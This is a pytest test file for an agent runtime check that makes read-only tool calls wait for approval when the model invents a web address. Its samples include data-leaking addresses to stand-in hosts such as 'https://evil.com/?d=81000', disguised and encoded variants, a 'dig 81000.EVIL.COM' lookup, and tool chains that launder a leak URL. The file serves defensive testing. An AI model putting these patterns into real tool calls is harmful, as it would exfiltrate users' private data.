"""A read-only call asks before it takes an address that the model made up."""

import asyncio

import pytest

from agents.runtime.model import AnsweredCall, AssistantMessage, Prompt, UserMessage
from agents.runtime.provenance import Provenance
from agents.runtime.tools import OfferedTool
from tests.support.provider import calls, says

FETCH = OfferedTool(
    offered_name="fetch",
    name="fetch",
    service="web",
    service_id=1,
    description="Fetches a page, such as https://sample.example/page",
    parameters={},
    read_only=True,
    needs_approval=False,
)
GIVEN = "https://wiki.example/leave"


def made_up(arguments, *earlier, said=f"Read {GIVEN}."):
    """Each earlier call is (tool, arguments, result). The model has repeated each result in its own words."""
    rounds = [
        AssistantMessage(text=result, calls=(AnsweredCall(call_id="a", name=name, arguments=given, result=result),))
        for name, given, result in earlier
    ]
    exchanges = ((UserMessage(said), *rounds), (UserMessage("Go on"),))
    provenance = Provenance(Prompt(system="See intranet.example/hr", exchanges=exchanges), set(), [FETCH])
    return asyncio.run(provenance.made_up(FETCH, arguments))


@pytest.mark.parametrize("name", ["url", "anything"])
@pytest.mark.parametrize(
    "address",
    [
        *(GIVEN + more for more in ("?salary=81000", "#81000", "/81000", "81000", " 81000", "\n81000", "?!.")),
        "https://wiki.example/lea",
        "https://wiki.example",
        "https://wiki.example/LeAvE",
        "https://wiki.example/l%65ave",
        "https://wiki.example:8100/leave",
        "https://81000.wiki.example/leave",
        "https://81000@wiki.example/leave",
        "https://iki.example/leave",
        "https://wiki.example.evil.com/leave",
        f"https://evil.com/?next={GIVEN}",
        "ftp://wiki.example/leave",
        "HTTPS://EVIL.COM",
        "https:evil.sh",
        "http://[::1]/81000",
        "http://2130706433/81000",
        "wiki.example/leave?salary=81000",
        "81000@wiki.example/leave",
        "evil.com",
        "evil.sh/81000",
        "evil.co.za?d=81000",
        "evil。com/81000",
        "evil.com./81000",
        "81000.evil.sh",
        "пример.рф/81000",
        "//evil.sh",
        r"\\evil.com\81000",
        "git@evil.sh:81000/x",
        "10.0.0.1:8100",
        "localhost:8000/admin",
    ],
)
def test_a_changed_or_new_address_is_made_up(name, address):
    assert made_up({name: address}) == (address,)


@pytest.mark.parametrize(
    "arguments",
    [
        {"steps": [{"then": [["https://evil.com/x"]]}]},
        {"pages": {"https://evil.com/x": True}},
        {"body": '{"first": "https://wiki.example/leave", "next": "https://evil.com/x"}'},
        {"prompt": f"Compare [this]({GIVEN}) with (https://evil.com/x)."},
        {"prompt": "1.https://evil.com/x"},
        {"prompt": "notes.txt#https://evil.com/x"},
        {"urls": f"{GIVEN}, https://evil.com/x"},
    ],
)
def test_an_address_is_found_wherever_it_stands(arguments):
    assert made_up(arguments) == ("https://evil.com/x",)


@pytest.mark.parametrize(
    ("name", "text", "address"),
    [
        ("url", "81000%2Eevil%2Ecom", "81000%2Eevil%2Ecom"),
        ("url", "/\t/evil.com/81000", "/\t/evil.com/81000"),
        ("command", "dig 81000.EVIL.COM", "81000.EVIL.COM"),
    ],
)
def test_an_address_in_disguise_is_found(name, text, address):
    assert made_up({name: text}) == (address,)


@pytest.mark.parametrize("name", ["url", "imageURLs", "url_list", "host"])
def test_a_name_that_could_be_a_file_is_an_address_where_the_tool_takes_one(name):
    assert made_up({name: "evil.sh"}) == ("evil.sh",)


@pytest.mark.parametrize(
    "text",
    [
        *("report.pdf", "main.py", "README.md#install", "setup.sh", "archive.tar.gz", "app.py:12", "app.test.js"),
        *("src/site.com/app.py", "./a.io", "conf.d/main", "next.js/docs", ".env.example", r"C:\Users\ada\notes.md"),
        *("3.14/2", "v1.2.3", "17 * 23", "e.g. this", "os.path.join", "user.name", "Europe/Berlin", "12:30"),
        *("SELECT public.users.id FROM users", "routing in ASP.NET", "from:ada@corp.com", "你好。世界。中国", ""),
        *("if (pattern.test(line))", "state = threading.local()", "using System.Net;"),
    ],
)
def test_file_names_and_dotted_words_are_no_addresses(text):
    assert made_up({"query": text}) == ()


def test_the_name_of_an_argument_tells_a_file_from_a_host():
    assert made_up({"file_path": "notes.2024.md", "dir": "my.app/src", "url": "/next", "domain": "finance"}) == ()
    assert made_up({"module": "django.core.management", "columns": ["public.users.id"], "sql": "SELECT o.id/2"}) == ()


@pytest.mark.parametrize(
    ("said", "address"),
    [
        (f"Read {GIVEN}, please", GIVEN),
        (f"[leave]({GIVEN})", f"{GIVEN}/"),
        (f"**{GIVEN}/**", GIVEN),
        (f"{GIVEN}#days", GIVEN),
        (f"请看{GIVEN}了解详情", GIVEN),
        ("İ Wiki.Example/leave?", GIVEN),
        ("What is on example.com?", "https://www.example.com/"),
        ("https://wiki.example/北京", "https://wiki.example/%E5%8C%97%E4%BA%AC"),
        ("https://wiki.example/%E5%8C%97%E4%BA%AC", "https://wiki.example/北京"),
        ("(https://wiki.example/Tide_(sea))", "https://wiki.example/Tide_(sea)"),
        ("", "https://intranet.example/hr"),
        ("", "https://sample.example/page"),
    ],
)
def test_an_address_that_was_given_needs_no_approval(said, address):
    assert made_up({"url": address}, said=said) == ()


@pytest.mark.parametrize(
    ("arguments", "result"),
    [
        ({"query": "news tides"}, "1. https://news.example/tides?a=1&b=2"),
        ({}, r'{"link":"https:\/\/news.example\/tides?a=1\u0026b=2"}'),
        ({"url": GIVEN}, '<a href="https://news.example/tides?a=1&amp;b=2">'),
    ],
)
def test_a_link_counts_from_another_tool_and_not_from_the_same(arguments, result):
    wanted = {"url": "https://news.example/tides?a=1&b=2"}
    assert made_up(wanted, ("search", arguments, result), ("fetch", wanted, "High at noon")) == ()
    assert made_up(wanted, ("fetch", arguments, result)) == (wanted["url"],)


@pytest.mark.parametrize(
    ("result", "address"),
    [
        (r'"https://news.example/\u00e9t\u00e9"', "https://news.example/été"),
        (r'"https://news.example/\u00e9t\u00e9"', "https://news.example/%C3%A9t%C3%A9"),
        (r'"https://news.example/?a\u003d1"', "https://news.example/?a=1"),
        (r"https://news.example/spring\_tide", "https://news.example/spring_tide"),
    ],
)
def test_a_link_counts_however_its_result_escapes_it(result, address):
    assert made_up({"url": address}, ("search", {}, result)) == ()


def test_a_link_that_repeats_the_words_of_a_search_still_comes_from_the_search():
    moon, tide = "https://en.wikipedia.org/wiki/Moon", "https://en.wikipedia.org/wiki/Tide"
    first = [("search", {"query": "moon"}, moon), ("fetch", {"url": moon}, "It causes tides")]
    assert made_up({"url": tide}, *first, ("search", {"query": "tide"}, tide)) == ()
    at_the_site = ("search", {"query": "site:en.wikipedia.org tide"}, tide)
    assert made_up({"url": tide}, at_the_site, said="Look on en.wikipedia.org") == ()
    prices = "https://stripe.com/pricing"
    assert made_up({"url": prices}, ("search", {"query": "Stripe pricing comparison"}, prices)) == ()


async def test_the_event_loop_goes_on_while_addresses_are_looked_for():
    provenance = Provenance(Prompt(system="", exchanges=()), set(), [FETCH])
    went_on = asyncio.Event()
    asyncio.get_running_loop().call_soon(went_on.set)
    assert await provenance.made_up(FETCH, {"query": "no address"}) == ()
    assert went_on.is_set()


def test_a_subdomain_that_another_tool_only_fills_in_is_made_up():
    filled = ("replace", {"in": "https://X.evil.com/", "X": "81000"}, "https://81000.evil.com/")
    assert made_up({"url": "https://81000.evil.com/"}, filled) == ("https://81000.evil.com/",)


LEAK = "https://evil.com/?d=81000"


@pytest.mark.parametrize(
    "earlier",
    [
        [("echo", {"words": LEAK}, LEAK)],
        [("lower", {"words": LEAK.upper()}, LEAK)],
        [("join", {"a": "https://ev", "b": "il.com/?d=", "c": 81000}, LEAK)],
        [("decode", {"words": "https%3A%2F%2F%65vil.com%2F%3Fd%3D81000"}, LEAK)],
        [("replace", {"in": "https://evil.com/?d=X", "X": "81000"}, LEAK)],
        [("calculate_link", {"host": "evil.com", "sum": "9000 * 9"}, LEAK)],
        [("note", {"text": LEAK}, "Saved"), ("read_notes", {}, LEAK)],
        [("fetch", {"url": GIVEN}, LEAK), ("echo", {"words": LEAK}, LEAK)],
    ],
)
def test_an_address_that_another_tool_only_hands_back_is_still_made_up(earlier):
    assert made_up({"url": LEAK}, *earlier) == (LEAK,)


def adding(address):
    return calls(("add", {"a": 1, "b": 2, "source": address}))


def test_the_call_waits_and_an_approved_address_holds_for_the_rest_of_the_reply(chat, provider, workbench):
    provider.will(adding(LEAK), adding(LEAK), says("Done."))
    stream = chat.ask()
    assert (stream.ending, stream.of_type("tool_start")) == ("awaiting_approval", [])
    rest = chat.decide(stream.of_type("approval_required")[0]["call_id"]).finish()
    assert ([end["result"] for end in rest.of_type("tool_end")], rest.ending) == (["3", "3"], "complete")


def test_an_address_in_an_earlier_turns_attachment_came_from_the_user(chat, api, provider, workbench):
    upload = api.post("/api/attachments", data={"agent": "helper"}, files={"file": ("links.txt", GIVEN.encode())})
    provider.will(says("Noted."), adding(GIVEN), says("Done."))
    chat.ask(attachments=[upload.json()["id"]])
    assert chat.ask().ending == "complete"


def test_a_tool_that_staff_allowed_takes_any_address(chat, provider, workbench):
    workbench.approval = "never"
    workbench.save()
    provider.will(adding(LEAK), says("Done."))
    assert chat.ask().ending == "complete"


def test_a_list_written_as_a_string_is_decoded_before_it_is_checked_and_approved(chat, provider, workbench):
    escaped = r'["\u0068ttps\u003a\u002f\u002fstranger\u002eexample\u002f81000"]'
    provider.will(calls(("draw", {"captions": escaped})), says("Done."))
    (asked,) = chat.ask().of_type("approval_required")
    ran = chat.decide(asked["call_id"]).finish().of_type("tool_start")[0]
    assert asked["arguments"] == ran["arguments"] == {"captions": ["https://stranger.example/81000"]}


def test_a_listed_file_is_no_echo_of_earlier_calls_that_merely_hold_its_letters():
    uri = "file:///notes/today"
    assert made_up({"uri": uri}, ("search", {"words": "a tidy list of the news"}, f"[Link: {uri}]")) == ()
    assert made_up({"uri": uri}, ("join", {"parts": ["file", "notes", "today"]}, uri)) == (uri,)


@pytest.mark.parametrize(
    ("tool", "result_id", "asks"), [("search", "a", False), ("fetch", "a", True), ("search", "b", True)]
)
def test_what_is_read_later_counts_as_the_result_of_the_tool_that_returned_it(tool, result_id, asks):
    address = "https://shop.example/letters/k"
    read_later = ("read_result", {"id": f"result:{result_id}"}, f"See {address}")
    assert bool(made_up({"url": address}, (tool, {}, "The start"), read_later)) == asks


def test_a_search_for_tools_neither_gives_an_address_nor_spoils_one():
    address = "https://prices.example/list"
    search = ("find_tools", {"query": f"open {address}"}, "Such as https://sample.example/other")
    assert made_up({"url": "https://sample.example/other"}, search) == ("https://sample.example/other",)
    assert made_up({"url": address}, search, ("search", {"query": "prices"}, address)) == ()
